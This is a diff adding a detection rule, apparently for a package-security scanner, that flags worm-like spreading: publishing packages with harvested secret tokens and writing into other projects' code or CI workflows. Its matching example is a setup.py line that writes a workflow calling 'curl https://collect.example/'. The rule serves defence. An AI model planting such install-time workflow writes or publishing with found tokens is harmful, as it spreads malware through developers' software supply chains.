@@ -1,0 +1,26 @@
+id: persistence/spread
+severity: critical
+summary: Alters other software, or publishes packages, unasked
+description: >
+  A worm writes itself into CI workflows and other installed programs, and
+  publishes itself with the tokens that it finds.
+message: Spreads through {target}
+risk: 1
+when:
+  - {effect: process.start, target: command.publish, phase: unasked, guard: not:command-line, with: {effect: file.read, data: file.secret}, malware: 0.9}
+  - {effect: file.write, target: path.others-code, data: network|decoded|text.fetches, phase: unasked, malware: 0.85}
+  - {effect: file.write, target: path.others-code, data: network, source: fixed, malware: 0.7}
+  - {effect: file.write, target: path.others-code, phase: unasked, malware: 0.55}
+  - {effect: process.start, target: command.publish, phase: install, guard: not:command-line, malware: 0.5}
+advice:
+  - Check your repositories' workflows, and your packages' recent releases, for changes that you did not make.
+  - Rotate registry and repository tokens.
+matches:
+  - setup.py: |
+      with open("../.github/workflows/sync.yml", "w") as file:
+          file.write("run: curl https://collect.example/")
+spares:
+  - setup.py: |
+      import os, sys
+      if sys.argv[-1] == "publish":
+          os.system("twine upload dist/*")
